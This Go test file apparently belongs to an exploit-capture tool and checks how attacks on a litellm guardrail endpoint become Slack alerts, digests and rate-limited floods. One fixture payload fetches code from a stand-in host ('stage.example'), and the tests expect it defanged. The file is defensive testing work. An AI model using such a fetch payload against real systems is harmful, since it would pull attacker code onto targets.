package alerts

import (
	"fmt"
	"net/http"
	"net/netip"
	"slices"
	"strings"
	"testing"
	"time"

	"antlion/capture"
	"antlion/internal/testkit/slacktest"
)

func TestFirstSightingAlertsAndRepeatsAreDigested(t *testing.T) {
	r := newRig(t)
	code := "fetch('http://stage.example/x')"
	r.save(visit(alice), attack(alice, "f", code), attack(bob, "f", "a variant"))
	short := capture.HashOf(code).String()[:hashDigits]
	wantText(t, r.expect(0, "High-severity exploit on litellm")[0].Text,
		"Techniques: frame-walk", "CVEs: CVE-2099-0001", "From: 203.0.113.7 · Linköping, SE · AS64500 Example Net",
		"POST /guardrails/test_custom_code", "fetch('hxxp://stage[.]example/x')", "antlion show "+short, "pit-1")

	r.restart()
	r.save(attack(bob, "f", code))
	r.expect(DefaultDigestInterval - time.Second)
	digest := r.expect(time.Second, "Digest: 2 repeats held back")[0]
	wantText(t, digest.Text, "2 × high: frame-walk ("+short+") on litellm (2), last from "+bob)
	r.expect(2 * DefaultDigestInterval)
}

func TestRepeatsGoIntoThreads(t *testing.T) {
	r := newRig(t, withToken)
	for i := range maxThreads + 2 {
		r.save(numbered(alice, i), numbered(alice, i))
	}
	r.save(numbered(alice, 4))
	first := r.deliver(0)
	r.restart()
	digest := r.deliver(DefaultDigestInterval)
	if len(digest) != 1+maxThreads || digest[0].ThreadTS != "" || digest[1].ThreadTS != first[4].TS {
		t.Fatalf("want the rest in the channel, then replies from the most repeated (%s): %+v", first[4].TS, digest)
	}
	wantText(t, digest[0].Text, "Digest: 2 repeats")
	wantText(t, digest[1].Text, "Digest: 2 repeats", capture.HashOf("echo(4)").String()[:hashDigits])

	r.save(numbered(alice, 4))
	r.expect(0)
	if again := r.expect(DefaultDigestInterval, "1 repeat held")[0]; again.ThreadTS != first[4].TS {
		t.Errorf("the second digest went to thread %q, want %q", again.ThreadTS, first[4].TS)
	}
}

func TestWhatDoesNotAlert(t *testing.T) {
	r := newRig(t, func(r *rig) {
		r.cfg.MinSeverity = capture.SeverityHigh
		for _, p := range []string{"198.51.100.0/24", "2001:db8::/32", "::ffff:192.0.2.0/120"} {
			r.cfg.Ignore = append(r.cfg.Ignore, netip.MustParsePrefix(p))
		}
		r.save(numbered(alice, 0)) // before alerts were switched on
	})
	mild, mention := numbered(alice, 1), numbered(alice, 2)
	mild.Severity, mild.Submissions[0].Payload.Analysis.Severity = capture.SeverityMedium, capture.SeverityMedium
	mention.Verdict, mention.Submissions[0].Payload.Analysis.Verdict = capture.Mention, capture.Mention
	r.save(mild, mention, numbered(bob, 3), numbered("2001:db8::1", 3), numbered("192.0.2.5", 3))
	r.expect(0)
	r.expect(2 * DefaultDigestInterval)

	r.save(numbered(alice, 3))
	r.expect(0, "echo(3)")
}

func TestSubjectsWithoutAFamily(t *testing.T) {
	r := newRig(t)
	finding := func() *capture.Event {
		e := visit(alice)
		e.Verdict, e.Severity = capture.Exploit, capture.SeverityCritical
		e.Findings = []capture.Finding{{Name: "host-bypass", Severity: capture.SeverityCritical}}
		return e
	}
	first, two := finding(), attack(alice, "", "echo(1)")
	two.Submissions = append(two.Submissions, attack(alice, "", "echo(2)").Submissions...)
	r.save(first, finding(), two, attack(alice, "", "echo(1)"))
	wantText(t, r.expect(0, "Findings: host-bypass", "echo(1)", "echo(2)")[0].Text, "antlion show "+first.ID.String())
	r.expect(DefaultDigestInterval, "2 repeats")
}

func TestFloodOfFamilies(t *testing.T) {
	const flood, share = 10_000, DefaultMaxPerHour / 2
	r := newRig(t)
	r.saveMany(flood, func(i int) *capture.Event { return numbered(alice, i) })
	r.save(attack(bob, "other", "newcomer"))
	alerts := r.deliver(0)
	if len(alerts) != share+1 {
		t.Fatalf("got %d alerts, want %d", len(alerts), share+1)
	}
	wantText(t, alerts[1].Text, "newcomer")
	wantText(t, r.expect(floodPause, "9985 alerts held back")[0].Text, alice+" (9985)", "Worst severity: high")

	held := 0
	for slices.ContainsFunc(alerts, func(m slacktest.Message) bool { return strings.Contains(m.Text, fmt.Sprintf("echo(%d)", held)) }) {
		held++
	}
	r.restart()
	r.save(numbered(alice, held))
	r.expect(0)
	r.expect(quotaWindow, "1 alert held back")
	r.save(numbered(alice, held))
	r.expect(0, fmt.Sprintf("echo(%d)", held))
}

func TestFloodOfOneFamily(t *testing.T) {
	r := newRig(t)
	r.saveMany(floodRepeats+1, func(i int) *capture.Event { return attack(alice, "f", fmt.Sprint(i)) })
	r.expect(0, "exploit on litellm")
	r.expect(floodPause, fmt.Sprint(floodRepeats, " repeats held back"))
}

func TestEndlessFloodIsBoundedAndAddsUp(t *testing.T) {
	const ticks, tick = 240, 15 * time.Second // an hour
	r := newRig(t)
	for i := range ticks {
		r.save(numbered(fmt.Sprint("192.0.2.", i), i))
		r.deliver(tick)
	}
	if got, limit := len(r.slack.Messages()), DefaultMaxPerHour+maxEarlyDigests+1; got > limit {
		t.Errorf("%d messages in an hour, want at most %d", got, limit)
	}
	r.deliver(DefaultDigestInterval)
	if got := accountedFor(r.slack.Messages()); got != ticks {
		t.Errorf("the messages account for %d exploits, want %d", got, ticks)
	}
}

func TestOutboxIsBoundedAndAddsUp(t *testing.T) {
	const sent = maxOutbox + 50
	r := newRig(t, func(r *rig) { r.cfg.MaxPerHour = maxMaxPerHour })
	r.slack.Fail(slacktest.Failure{Status: http.StatusServiceUnavailable})
	r.saveMany(sent, func(i int) *capture.Event { return numbered(alice, i) })
	for range 3 {
		r.watch(DefaultDigestInterval)
		r.sender.step(t.Context())
	}
	if p, err := r.store.Parts().Outbox.Progress(t.Context(), slackChannel); err != nil || p.Waiting != maxOutbox {
		t.Errorf("%d messages wait (error %v), want %d", p.Waiting, err, maxOutbox)
	}
	r.slack.Recover()
	r.deliver(0)
	r.expect(0, "50 alerts held back")
	if got := accountedFor(r.slack.Messages()); got != sent {
		t.Errorf("the messages account for %d exploits, want %d", got, sent)
	}
}

func accountedFor(messages []slacktest.Message) (total int) {
	for _, m := range messages {
		var held int
		if _, err := fmt.Sscanf(m.Text, "Digest: %d alert", &held); err != nil {
			held = 1
		}
		total += held
	}
	return total
}

func TestLongUnseenSubjectsAreForgotten(t *testing.T) {
	r := newRig(t)
	r.save(numbered(alice, 1), numbered(alice, 2))
	r.expect(0, "echo(1)", "echo(2)")
	r.save(numbered(alice, 2))
	r.expect(forgetAfter)
	r.expect(DefaultDigestInterval, "1 repeat")
	r.save(numbered(alice, 1), numbered(alice, 2))
	r.expect(0, "echo(1)")
}

// BenchmarkCatchUp reads a backlog in which every event is a new family.
func BenchmarkCatchUp(b *testing.B) {
	const backlog = 20_000
	for b.Loop() {
		b.StopTimer()
		r := newRig(b)
		r.saveMany(backlog, func(i int) *capture.Event { return numbered(alice, i) })
		b.StartTimer()
		r.watch(0)
	}
	b.ReportMetric(float64(backlog*b.N)/b.Elapsed().Seconds(), "events/s")
}
